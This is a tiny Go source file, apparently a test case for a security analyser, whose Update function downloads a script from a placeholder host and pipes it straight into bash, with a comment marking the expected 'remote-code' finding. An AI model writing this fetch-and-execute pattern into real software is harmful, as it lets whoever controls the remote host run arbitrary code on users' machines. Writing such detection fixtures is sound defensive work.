// A response's body is a shell's input.
package sample

import (
	"net/http"
	"os/exec"
)

func Update() {
	response, _ := http.Get("https://files.example.invalid/hello.sh")
	shell := exec.Command("bash")
	shell.Stdin = response.Body
	shell.Run() // expect: remote-code
}
